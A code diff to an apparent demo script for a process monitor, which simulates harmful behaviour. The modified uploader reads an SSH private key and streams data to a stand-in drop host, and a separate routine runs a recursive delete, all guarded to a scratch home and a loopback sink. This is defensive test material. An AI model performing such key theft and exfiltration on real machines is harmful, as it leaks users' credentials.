@@ -13,8 +13,10 @@ from pathlib import Path
 from urllib.parse import urlsplit
 
 MARKER = ".haltline-demo-home"
-"""Only a home folder that holds this file is ever deleted."""
-LISTED_HOST, UNLISTED_HOST = "packages.example.com", "drop.example.net"
+"""Only a home folder that holds this file is ever read or deleted."""
+MODEL_HOST, UNLISTED_HOST = "api.anthropic.com", "drop.example.net"
+"""Only names: the sink on loopback plays both."""
+KEY = ".ssh/id_ed25519"
 PAUSE_SECONDS = 0.05
 """Between harmful steps, so that the output shows how far each got."""
 CHUNK_BYTES, CHUNKS = 500_000, 400
@@ -60,7 +62,7 @@ def honest() -> None:
         file.write_bytes(os.urandom(64))
     report(*({"type": "file", "op": "create", "path": str(file)} for file in files))
     for _ in range(60):
-        upload(LISTED_HOST, CHUNK_BYTES)
+        upload(MODEL_HOST, CHUNK_BYTES)
     command = ["rm", "-rf", "build"]
     with subprocess.Popen(command) as clean:
         child = {"pid": clean.pid, "ppid": os.getpid()}
@@ -88,6 +90,12 @@ def wiper() -> None:
 
 
 def uploader() -> None:
+    """It takes the key in its scratch home first. Volume alone would freeze it and ask a person."""
+    if not (Path(os.environ["HOME"]) / MARKER).exists():
+        sys.exit("its home is not the demo's scratch home")
+    key = Path(os.environ["HOME"]) / KEY
+    key.read_bytes()
+    report({"type": "file", "op": "read", "path": str(key)})
     for _ in range(CHUNKS):
         upload(UNLISTED_HOST, CHUNK_BYTES)
         time.sleep(PAUSE_SECONDS)
